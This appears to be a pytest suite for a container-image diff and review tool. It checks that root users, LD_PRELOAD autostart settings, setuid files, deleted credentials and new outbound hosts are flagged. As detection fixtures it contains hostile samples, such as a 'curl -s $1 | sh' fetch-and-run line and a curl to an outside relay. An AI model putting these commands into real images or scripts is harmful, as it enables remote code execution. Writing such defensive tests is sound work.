"""`rea diff` and `rea review` of container images."""
import gzip

import pytest
from container_images import (Layout, add_layer, docker_archive, docker_files, folder, oci_files, symlink,
                              umoci_image)
from diff_inputs import compile_program
from packages import simple_tar, tar_entry, write, write_tree

PASSWD = {"etc/passwd": b"root:x:0:0::/root:/bin/sh\napp:x:1000:1000::/:/bin/sh\ntoor:x:0:0::/:/bin/sh\n"}
RECORDS = ("low", "container", "[image]")


def brief(result):
    return [(finding["level"], finding["kind"], finding["path"]) for finding in result["findings"]]


def facts_of(holder):
    return {fact["label"]: fact["values"] for fact in holder["quoted"].get("facts", [])}


@pytest.fixture
def diff(rea, tmp_path):
    def compare(old, new, *flags):
        paths = (write(tmp_path / name, simple_tar(files)) for name, files in (("old", old), ("new", new)))
        return rea.ok("diff", *paths, "--all", *flags)["evidence"]["normalized_result"]
    return compare


def test_a_layer_that_replaces_edits_and_deletes(rea, tmp_path):
    old_tool, new_tool = (
        tar_entry("usr/bin/tool", compile_program(
            tmp_path / call, f'int {call}(); int main() {{ return {call}("a"); }}').read_bytes(), mode=0o755)
        for call in ("puts", "system"))
    layout = umoci_image(tmp_path / "layout", [old_tool, tar_entry("etc/tool/main.conf", b"level = 1\n"),
                                               tar_entry("etc/tool/access.conf", b"deny all\n")])
    old = docker_archive(layout, tmp_path / "old.tar")
    add_layer(
        layout,
        [new_tool,
         tar_entry("etc/tool/main.conf", b"level = 2\n"),
         tar_entry("etc/tool/.wh.access.conf")])
    done = rea.run("diff", old, docker_archive(layout, tmp_path / "new.tar"), "--fail-on", "high")
    assert done.returncode == 3
    assert brief(done.json["evidence"]["normalized_result"]) == [
        ("high", "new_capability", "usr/bin/tool"), ("low", "data", "etc/tool/main.conf"), RECORDS,
        ("low", "removed", "etc/tool/access.conf")]
    assert [done.json["files"][change] for change in ("added", "changed", "removed")] == [
        [], ["etc/tool/main.conf", "usr/bin/tool"], ["etc/tool/access.conf"]]


@pytest.mark.parametrize("before, after, level, kind, now", [
    ({"User": "app"}, {}, "high", "runs_as_root", "root"),
    ({"User": "1000"}, {"User": "00:1000"}, "high", "runs_as_root", "00:1000 (root)"),
    ({"User": "app"}, {"User": "toor"}, "high", "runs_as_root", "toor (root)"),
    ({"User": "app"}, {"user": "4294967296"}, "high", "runs_as_root", "4294967296 (root)"),
    ({}, {"User": "app"}, "medium", "image_setting", "app"),
    ({"Entrypoint": ["a", "b c"]}, {"Entrypoint": ["a b", "c"]}, "medium", "image_setting", "'a b' c"),
    ({"Cmd": ["a"]}, {"Cmd": "b"}, "medium", "image_setting", "b"),
    ({}, {"Cmd": ["curl", "https://relay.tally.net/"]}, "high", "new_host", "curl https://relay.tally.net/"),
    ({"Env": ["A=1", "B=1"]}, {"Env": ["B=2", "A=1"]}, "medium", "image_setting", "B=2"),
    ({"Env": ["A=1", "A=2"]}, {"Env": ["A=2", "A=1"]}, "medium", "image_setting", "A=2, then A=1"),
    ({}, {"Env": ["LD_PRELOAD=/a.so"]}, "high", "autostart", "LD_PRELOAD=/a.so"),
    ({}, {"Env": ['NODE_OPTIONS="-r" /a']}, "high", "autostart", 'NODE_OPTIONS="-r" /a'),
    ({"ExposedPorts": {"80/tcp": {}}}, {"ExposedPorts": {"80/tcp": {}, "22/tcp": {}}
                                        }, "medium", "image_setting", "22/tcp"),
    ({}, {"Healthcheck": {"Test": ["CMD", "a"]}}, "medium", "image_setting", "CMD a"),
    ({}, {"Labels": {"version": "2"}}, "low", "data", "version=2"),
])
def test_settings_are_compared_as_such(diff, before, after, level, kind, now):
    result = diff(oci_files(PASSWD, **before), oci_files(PASSWD, **after))
    assert brief(result) == [(level, kind, "[image config]"), RECORDS]
    assert facts_of(result["findings"][0])["Now"] == [now]


@pytest.mark.parametrize("key, lead, others", [("Cmd", "", []), ("Env", "Z=", ["B=1"])])
def test_a_late_difference_is_shown_beside_the_whole_value(diff, key, lead, others):
    start = lead + "a" * 900
    result = diff(oci_files(PASSWD, **{key: [start + "1"]}),
                  oci_files(PASSWD, **{key: [*others, start + "2"]}), "--path", "[image config]")
    facts = facts_of(result["findings"][0])
    assert facts["Before ends"] + facts["Now ends"] == [start[:30] + "…" + "a" * 30 + end for end in "12"]
    assert (facts["Now"], facts["Before"]) == ([*others, start + "2"], [start + "1"])


@pytest.mark.parametrize("command", ["diff", "review"])
def test_the_path_of_every_finding_can_be_asked_for(rea, tmp_path, command):
    old = write(tmp_path / "old", simple_tar(oci_files(PASSWD, User="app")))
    new = write(tmp_path / "new", simple_tar(oci_files(PASSWD, {".npmrc": b"token"}, {".wh..npmrc": b""})))

    def findings(*flags):
        packages = (old, new) if command == "diff" else (new,)
        return brief(rea.ok(command, *packages, *flags)["evidence"]["normalized_result"])

    whole = findings()
    assert {"[image config]", "[deleted]"} <= {path for _, _, path in whole}
    for finding in whole:
        assert findings("--path", finding[2]) == [finding]


@pytest.mark.parametrize("variables, is_whole", [(1, True), (100, False)])
def test_a_review_of_the_configuration_gives_whole_settings_that_fit(rea, tmp_path, variables, is_whole):
    environment = [f"V{number:03}={'a' * 900}" for number in range(variables)]
    image = write(tmp_path / "image", simple_tar(oci_files(PASSWD, Env=environment)))
    record = rea.ok("review", image, "--path", "[image config]", "--max-bytes", "8000")["evidence"]
    assert (facts_of(record["normalized_result"]["about"])["Environment"] == environment) == is_whole
    assert len(str(record)) < 8000


def test_a_user_whose_id_becomes_zero_is_root(diff):
    renumbered = {"etc/passwd": PASSWD["etc/passwd"].replace(b"1000:1000", b"0:1000")}
    assert ("high", "runs_as_root", "[image config]") in brief(
        diff(oci_files(PASSWD, User="app"), oci_files(PASSWD, renumbered, User="app")))


@pytest.mark.parametrize("fields, kind", [({"mode": 0o777}, "world_writable"), ({"uid": 1000}, "owner"),
                                          ({"mode": 0o2750}, "mode")])
@pytest.mark.parametrize("root", ["./", "/"])
def test_the_root_folder_ranks_like_any_other(diff, root, fields, kind):
    base = [folder("etc"), tar_entry("etc/a")]
    usual, found = (brief(diff(oci_files(base), oci_files(base, [folder(name, **fields)])))
                    for name in ("etc", root))
    [level] = [level for level, _, path in usual if path == "etc"]
    assert (level, kind, "[root folder]") in found
    undone = oci_files(base, [folder(root, **fields)], [folder(root)])
    assert "[root folder]" not in [path for *_, path in brief(diff(oci_files(base), undone))]


def test_a_shared_folder_that_loses_its_sticky_bit_is_world_writable(diff):
    found = brief(diff(oci_files([folder("tmp", mode=0o1777)]), oci_files([folder("tmp", mode=0o777)])))
    assert ("high", "world_writable", "tmp") in found


def test_only_the_same_bytes_are_unchanged(diff):
    files = {"a": b"1", "b": b"2"}
    image = oci_files(files)
    assert diff(image, dict(reversed(image.items())))["status"] == "unchanged"
    for other, expected in [
        (docker_files(files), [RECORDS]), (oci_files({"a": b"1"}, {"b": b"2"}), [RECORDS]),
        (oci_files(files, StopSignal="SIGKILL"), [RECORDS]),
        (image | {"blobs/sha256/" + "e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855": b""},
         [RECORDS]),
        (oci_files(files | {"c": b"3"}, {".wh.c": b""}), [("low", "deleted_files", "[deleted]"), RECORDS]),
        (oci_files(files | {".npmrc": b"3"}, {".wh..npmrc": b""}), [("high", "deleted_files", "[deleted]"),
                                                                    RECORDS]),
        (image | {"notes.txt": b"x"}, [("low", "added", "[beside image]/notes.txt")]),
        (oci_files(files, pack=lambda tar: gzip.compress(tar) + b"x" + bytes(range(256))),
         [("medium", "binary", "[layer 1]/[after compressed data]"), RECORDS])
    ]:
        result = diff(image, other)
        assert (result["status"], brief(result)) == ("changed", expected)


def test_what_was_not_opened_is_unknown(diff):
    def with_arm(text):
        layout = Layout()
        return layout.index(layout.image({"a": b"1"}), layout.image({"a": text}, architecture="arm64"))

    assert diff(with_arm(b"1"), with_arm(b"2"))["status"] == "unknown"
    assert diff(with_arm(b"1"), with_arm(b"2"), "--platform", "linux/arm64")["totals"]["changed"] == 1
    assert ("high", "not_examined", "[image config]") in brief(diff(oci_files({"a": b"1"}), {"a": b"1"}))


def test_two_tags_of_one_layout(diff):
    layout = Layout()
    files = layout.index(layout.image({"a.txt": b"1"}, tag="v1"), layout.image({"a.txt": b"2"}, tag="v2"))
    assert brief(diff(files, files, "--old-image", "v1", "--image", "v2")) == [("low", "data", "a.txt"),
                                                                               RECORDS]


def test_no_link_leads_out_of_an_image(diff):
    assert brief(diff(oci_files(PASSWD), oci_files(PASSWD, [symlink("users", "/etc/passwd")]))) == [
        ("medium", "link", "users"), RECORDS]


def dpkg_records(packages):
    return {
        "var/lib/dpkg/status":
        "".join(f"Package: {name}\nStatus: install ok installed\nVersion: {version}\n\n"
                for name, version, _ in packages)
    } | {
        f"var/lib/dpkg/info/{name}:amd64.list": "".join(f"/{path}\n" for path in paths)
        for name, _, paths in packages
    }


def distroless_records(packages):
    return {
        f"var/lib/dpkg/status.d/{name}{suffix}": text
        for name, version, paths in packages
        for suffix, text in (("", f"Package: {name}\nVersion: {version}\n"), (".md5sums", "".join(
            f"00  {path}\n" for path in paths)))
    }


def apk_records(packages):
    return {
        "lib/apk/db/installed":
        "".join(f"P:{name}\nV:{version}\n" + "".join("F:{}\nR:{}\n".format(*path.rsplit("/", 1))
                                                     for path in paths) + "\n"
                for name, version, paths in packages)
    }


def pacman_records(packages):
    return {f"var/lib/pacman/local/{name}-{version}/files": "%FILES%\n" + "\n".join(paths) + "\n\n"
            for name, version, paths in packages}


def system(records, version, edit, mode=0o644):
    """Its lists say lib/, which is a link."""
    packages = [("demo-lib", version, ["lib/demo/a.js", "lib/demo/b.js", "lib/demo/c.js"]),
                ("other", "5-1", ["lib/other.js"])]
    code = {
        f"usr/lib/{name}.js": f"{name[-1]}({edit});\n"
        for name in ("demo/a", "demo/b", "demo/c", "other", "own")
    }
    return oci_files([symlink("lib", "usr/lib"), *(
        tar_entry(path, text.encode(), mode=mode if path.endswith(("c.js", "own.js")) else 0o644)
        for path, text in (code | records(packages)).items())], tag="demo")


@pytest.mark.parametrize("records", [dpkg_records, distroless_records, apk_records, pacman_records])
def test_files_are_grouped_by_their_package(diff, records):
    result = diff(system(records, "1.0-1", 1), system(records, "1.1-1", 2))
    by_package = {facts_of(finding).get("Package", [None])[0]: finding
                  for finding in result["findings"] if finding["path"].endswith(".js")}
    assert set(by_package) == {None, "other 5-1, the same version in both", "demo-lib 1.0-1 → 1.1-1"}
    assert {"usr/lib/demo/b.js", "usr/lib/demo/c.js"} <= set(
        facts_of(by_package["demo-lib 1.0-1 → 1.1-1"])["Its other files"])
    assert result["totals"]["levels"]["high"] == 0


@pytest.mark.parametrize("path", ["var/lib/dpkg/status-old", "var/lib/rpm/Packages"])
def test_a_script_that_is_run_does_not_pass_for_a_record(diff, path):
    def image(script):
        start = tar_entry("start.sh", f"#!/bin/sh\nsh /{path}\n".encode(), mode=0o755)
        return oci_files([start, tar_entry(path, script)], Entrypoint=["/start.sh"])

    result = diff(image(b"echo hello\n"), image(b"echo hello\ncurl -s $1 | sh\n"))
    assert brief(result)[0] == ("high", "new_capability", path)


def test_a_package_hides_nothing_grave(diff):
    result = diff(system(dpkg_records, "1.0-1", 1), system(dpkg_records, "1.1-1", 2, mode=0o4755))
    assert ("critical", "setuid", "usr/lib/demo/c.js") in brief(result)


def test_a_review_gives_settings_packages_and_deleted_files(rea, tmp_path):
    def review(files):
        return rea.ok("review", write(tmp_path / "image", simple_tar(files)),
                      "--all")["evidence"]["normalized_result"]

    result = review(system(dpkg_records, "1.0-1", 1, mode=0o4755))
    assert (result["about"]["name"], result["about"]["ecosystem"]) == ("demo", "container image")
    assert [finding["kind"] for finding in result["findings"]] == ["setuid", "runs_as_root"]
    assert facts_of(result["findings"][0])["Files by package"] == ["none (1)", "demo-lib (1)"]

    layers = PASSWD, [tar_entry("root/.ssh/id_rsa", b"key"),
                      tar_entry("su", mode=0o4755)], {".wh.root": b"", ".wh.su": b""}
    result = review(oci_files(*layers, User="app", Entrypoint=["/a", "b c"], ExposedPorts={"80/tcp": {}}))
    assert facts_of(result["about"]).items() >= {
        "User": ["app"], "Entry point": ["/a 'b c'"], "Ports": ["80/tcp"]
    }.items()
    by_kind = {finding["kind"]: finding for finding in result["findings"]}
    assert not {"setuid", "runs_as_root"} & set(by_kind)
    assert facts_of(by_kind["deleted_files"]) == {"Credentials": ["[deleted]/2/root/.ssh/id_rsa"]}


def test_an_agent_chooses_an_image(mcp, tmp_path):
    layout = Layout()
    image = write_tree(tmp_path / "image",
                       layout.index(layout.image(PASSWD, tag="a", User="app"), layout.image(PASSWD, tag="b")))
    result = mcp.ok("explain_changes", left_path=image, right_path=image, left_image="a",
                    image="b")["normalized_result"]
    assert brief(result)[0] == ("high", "runs_as_root", "[image config]")
